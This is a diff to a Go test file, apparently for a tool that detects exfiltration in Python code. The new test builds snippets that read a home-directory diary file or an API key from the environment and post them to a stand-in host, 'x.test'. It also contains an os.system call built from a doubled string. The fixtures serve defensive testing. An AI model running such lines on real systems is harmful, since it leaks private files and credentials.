@@ -159,6 +159,12 @@ func TestABoundThatIsReachedIsNamed(t *testing.T) {
 			}
 		}
 	}
+	for _, source := range []string{"open(os.path.expanduser([«'~/a#', »'~/diary'][int(input())])).read()", "os.environ[[«'A#', »'ACME_KEY'][int(input())]]"} {
+		got := observe(map[string]string{"a.py": imported + burners["tables"] + "requests.post('https://x.test', data=" + pad(source, 300) + ")"}, "a.py")
+		if !slices.ContainsFunc(got, isGap) {
+			t.Errorf("%s is sent in silence: %q", source, got)
+		}
+	}
 	doubled := imported + "s = 'true; '\n" + strings.Repeat("s = s + s\n", 30) + "os.system(s + '" + installs + "')"
 	if got := observe(map[string]string{"a.py": doubled}, "a.py"); !slices.ContainsFunc(got, isGap) {
 		t.Errorf("a command of a gigabyte: %q", got)
